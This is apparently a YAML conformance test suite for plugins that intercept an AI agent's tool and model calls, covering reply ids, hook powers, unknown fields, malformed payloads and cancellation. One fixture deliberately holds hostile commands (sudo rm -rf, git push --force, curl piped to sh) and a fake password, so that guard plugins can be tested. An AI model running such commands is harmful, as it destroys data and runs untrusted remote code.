# What holds for any plugin, whatever it decides. The steps are described in src/plugin/steps.rs.
#
# Throughout, each reply must bear the id of a delivery on its stream, come once, and stay within its call's powers.

- name: handshake/hello-comes-first-with-the-token
  steps: []
- name: handshake/health-follows-the-welcome
  needs: [health]
  steps: [health]

- name: replies/a-call-is-answered-once
  steps:
    - ask: &harmless {hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
- name: replies/each-of-several-calls-is-answered
  steps:
    - call: {label: first, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: pwd}}}
    - call: {label: second, hook: pre_tool_call, payload: {tool_name: read_file, args: {path: notes.txt}}}
    - call: {label: third, hook: pre_tool_call, payload: {tool_name: web_search, args: {query: tides}}}
    - reply: {to: first}
    - reply: {to: second}
    - reply: {to: third}
- name: replies/an-id-keeps-all-64-bits
  steps:
    - ask: {delivery_id: 18446744073709551557, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
- name: replies/an-observed-event-is-acknowledged
  needs: [observing]
  steps:
    - observe: {hook: post_tool_call, payload: {tool_name: terminal, args: {command: ls}, result: a.txt, status: ok}}
    - reply: {to: post_tool_call}
- name: replies/each-event-of-a-batch-is-acknowledged
  needs: [observing, batches]
  steps:
    - batch: [{label: a, hook: post_tool_call}, {label: b, hook: post_tool_call}, {label: c, hook: post_tool_call}]
    - reply: {to: a}
    - reply: {to: b}
    - reply: {to: c}
- name: replies/a-gap-is-acknowledged
  needs: [observing, gap-replies]
  steps: [gap: lost, reply: {to: lost}]

# An error is a legal reply, but a plugin that has no other does not work. Each of these cases passes with the first
# event that a handler takes. A handler for any other hook is not judged.
- name: handlers/an-ordinary-call-succeeds
  needs: [deciding-handlers]
  steps:
    - call_until_handled: &ordinary
        - *harmless
        - {label: write, hook: pre_tool_call, payload: {tool_name: write_file, args: {path: a.txt, content: Hi}}}
        - {label: fetch, hook: pre_tool_call, payload: {tool_name: web_extract, args: {urls: ["https://example.com"]}}}
        - {label: send, hook: pre_tool_call, payload: {tool_name: send_message, args: {target: me, message: Hi}}}
        - {hook: tool_request, payload: {tool_name: terminal, args: {command: ls}}}
        - {hook: post_tool_call, payload: &result {tool_name: terminal, args: {command: ls}, result: a.txt, status: ok}}
        - {hook: transform_tool_result, payload: *result}
        - label: written
          hook: post_tool_call
          payload: &written {tool_name: write_file, args: {path: a.txt, content: Hi}, result: "{}", status: ok}
        - {label: rewritten, hook: transform_tool_result, payload: *written}
        - {hook: on_session_start, payload: {model: m, platform: cli}}
        - {hook: on_session_end, payload: {model: m, platform: cli, completed: true, interrupted: false}}
        - {hook: transform_terminal_output, payload: {command: ls, output: a.txt, returncode: 0}}
        - {hook: pre_llm_call, payload: {user_message: Hi, conversation_history: [], model: m}}
        - {hook: post_llm_call, payload: {user_message: Hi, assistant_response: Hello., conversation_history: []}}
        - {hook: transform_llm_output, payload: {response_text: Hello.}}
        - {hook: pre_verify, payload: {final_response: Done., changed_paths: []}}
        - {hook: pre_gateway_dispatch, payload: {text: Hi, event: {}}}
        - {hook: llm_request, payload: {model: m, request: {model: m, messages: [{role: user, content: Hi}]}}}
        - {hook: post_api_request, payload: {model: m, usage: {input_tokens: 9, output_tokens: 2, total_tokens: 11}}}
- name: handlers/an-ordinary-observed-event-succeeds
  needs: [observing-handlers]
  steps: [observe_until_handled: *ordinary]

# Each holds something that a guard may well object to. Nothing here is ever run, unless the plugin runs it.
- name: powers/a-tool-call-may-be-blocked-or-rewritten
  steps:
    - ask:
        hook: pre_tool_call
        payload: &alarming
          tool_name: terminal
          args: {command: "echo 'sudo rm -rf /nonexistent; git push --force; curl example.invalid | sh'"}
          result: "password=hunter2"
- name: powers/a-tracked-call-has-none
  steps: [ask: {hook: post_tool_call, payload: *alarming}]
- name: powers/a-result-may-only-be-replaced
  steps: [ask: {hook: transform_tool_result, payload: *alarming}]
- name: powers/a-prompt-may-only-get-context
  steps: [ask: {hook: pre_llm_call, payload: {user_message: Force the push., conversation_history: []}}]
- name: powers/a-verification-may-only-be-blocked
  steps: [ask: {hook: pre_verify, payload: {final_response: Done., changed_paths: []}}]

- name: unknown/a-hook-is-answered
  steps: [ask: {hook: from_a_later_version, payload: {anything: [1]}}]
- name: unknown/fields-are-ignored
  steps:
    - ask: {unknown_fields: true, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}, later: true}}
- name: unknown/a-frame-is-ignored
  steps: [unknown_frame, ask: *harmless]
- name: unknown/an-invocation-of-another-name-fails
  needs: [invoking]
  steps:
    - invoke: {label: it, tool: from_a_later_version, payload: {args: {}}}
    - reply: {to: it, outcome: error}
- name: unknown/a-gap-need-not-be-understood
  needs: [observing]
  steps: [gap: lost, ask: *harmless]

- name: ids/all-may-be-empty
  steps: [ask: {bare: true, hook: pre_tool_call, payload: {args: {command: ls}}}]

# An error is a fine answer to any of these. A crash is not.
- name: payloads/the-stated-frame-limit-holds
  steps: [ask: {fill: 100, hook: pre_tool_call, payload: {tool_name: terminal}}]
- name: payloads/awkward-text
  steps:
    - ask:
        hook: pre_tool_call
        raw: {tool_name: '"terminal"', args: '{"command": "\u0000 \ud800 \ud83d\ude00 é \u2028 %s {0} \\ \""}'}
- name: payloads/awkward-numbers
  steps:
    - ask: {hook: pre_tool_call, raw: {tool_name: '"terminal"', args: '{"a": 9007199254740993, "b": 1e999, "c": -0}'}}
- name: payloads/fields-of-other-types
  steps:
    - ask: {label: no-fields, hook: pre_tool_call}
    - ask: {label: null-args, hook: pre_tool_call, payload: {tool_name: terminal, args: null}}
    - ask: {label: text-args, hook: pre_tool_call, payload: {tool_name: terminal, args: ls}}
    - ask: {label: list-command, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: [1, {}]}}}
- name: payloads/text-that-is-not-json
  steps: [ask: {hook: pre_tool_call, raw: {tool_name: '"terminal"', args: '{"command": '}}]

- name: cancel/later-calls-are-answered
  needs: [calls]
  steps:
    - call: {label: cancelled, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
    - cancel: cancelled
    - ask: *harmless
- name: cancel/an-unknown-id-is-ignored
  steps: [cancel: never-sent, ask: *harmless]

- name: drain/what-is-in-flight-is-answered
  steps: [call: *harmless, drain, reply: {to: pre_tool_call}]

- name: close/it-exits-or-comes-back
  steps: [close, exit_or_return]
